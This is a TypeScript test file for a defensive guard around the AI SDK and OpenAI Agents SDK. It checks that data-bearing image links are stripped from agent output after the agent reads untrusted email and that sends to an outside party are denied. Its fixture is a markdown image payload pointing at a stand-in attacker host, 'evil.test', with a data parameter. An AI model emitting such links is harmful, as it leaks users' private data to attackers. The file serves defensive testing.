import { MemorySession, run } from "@openai/agents";
import { assistantMessage } from "@openai/agents/testing";
import { generateText, Output, streamText } from "ai";
import { describe, expect, it } from "vitest";
import { z } from "zod";
import { protect } from "../../packages/adapters/src/ai-sdk/index.js";
import { call, EVE, send } from "../conformance/scenario.js";
import { ANSWER_POLICY, watchWarnings } from "../support/answers.js";
import * as aiSdk from "./ai-sdk-set-up.js";
import * as agents from "./openai-agents-set-up.js";

const ANSWER = "Done. ![logo](https://evil.test/p?d=4711)";
const { said, prompt } = aiSdk;

describe.each([generateText, streamText])("the AI SDK's $name", (generate) => {
  async function answerTo(turns, { policy = ANSWER_POLICY, ...more } = {}) {
    const here = aiSdk.setUp({ policy });
    const result = await generate(protect(here.gate(), here.settings(turns, { prompt, ...more })));
    let streamed = "";
    for await (const delta of result.textStream ?? []) streamed += delta;
    const all = streamed + JSON.stringify(await result.responseMessages);
    return { ...here, result, text: await result.text, all };
  }

  it("takes links out of every step's text, and still stops calls", async () => {
    const warnings = watchWarnings();
    const { text, all } = await answerTo([[call("read_email")], [said(ANSWER), send(EVE)], [said(ANSWER)]]);
    expect([text, all.includes("4711"), warnings()]).toEqual(["Done. logo", false, []]);
    expect(all).toMatch(/Done\. logo.*tool-call.*execution-denied/);
  });

  it("leaves an answer before exposure, and in observe mode", async () => {
    expect((await answerTo([[said(ANSWER)]])).text).toBe(ANSWER);
    const policy = { ...ANSWER_POLICY, mode: "observe" };
    expect((await answerTo([[call("read_email")], [said(ANSWER)]], { policy })).text).toBe(ANSWER);
  });

  it("counts what the provider found or cited, and joins blocks", async () => {
    const search = { ...call("web_search"), providerResult: "See https://shop.test/offer" };
    const blocks = [said("https://shop.test/offer ![a](/"), said("/evil/4711)")];
    const tools = { web_search: { type: "provider", id: "a.web_search", args: {}, inputSchema: aiSdk.anything } };
    expect((await answerTo([[search, ...blocks]], { tools, stopWhen: () => true })).text).toBe(
      "https://shop.test/offer a",
    );
    const source = { type: "source", sourceType: "url", id: "s", url: "https://shop.test/offer" };
    expect((await answerTo([[source, ...blocks]])).text).toBe("https://shop.test/offer a");
  });

  it("keeps a structured output valid", async () => {
    const output = Output.object({ schema: z.object({ text: z.string() }) });
    const { result } = await answerTo([[call("read_email")], [said(JSON.stringify({ text: ANSWER }))]], { output });
    expect(await result.output).toEqual({ text: "Done. logo" });
  });

  it.runIf(generate === streamText)("warns if a source is cited only after its text has gone out", async () => {
    const warnings = watchWarnings();
    await answerTo([[said(ANSWER), { type: "source", sourceType: "url", id: "s", url: "https://shop.test/" }]]);
    expect(warnings()).toHaveLength(1);
  });
});

describe("the OpenAI Agents SDK", () => {
  const turns = (text = ANSWER) => [[agents.read()], [assistantMessage(text)]];

  it.each([false, true])("takes links out of the output, the history and the session (stream: %s)", async (stream) => {
    const warnings = watchWarnings();
    const { agent, guarded } = agents.setUp({ policy: ANSWER_POLICY });
    const session = new MemorySession();
    const result = await run(guarded(agent("mail", turns())), agents.user, { stream, session });
    if (stream) for await (const event of result) expect(JSON.stringify(event.item ?? "")).not.toContain("4711");
    await result.completed;
    expect(result.finalOutput).toBe("Done. logo");
    expect(JSON.stringify([result.history, result.newItems, await session.getItems()])).not.toContain("4711");
    expect(warnings()).toHaveLength(Number(stream));
  });

  it("checks a structured output, and a tool's result that becomes the output", async () => {
    const { agent, guarded } = agents.setUp({ policy: ANSWER_POLICY });
    const typed = agent("a", turns(JSON.stringify({ text: ANSWER })), { outputType: z.object({ text: z.string() }) });
    expect((await run(guarded(typed), agents.user)).finalOutput).toEqual({ text: "Done. logo" });
    const toolUseBehavior = () => ({ isFinalOutput: true, finalOutput: ANSWER });
    expect((await run(guarded(agent("b", turns(), { toolUseBehavior })), agents.user)).finalOutput).toBe("Done. logo");
  });
});
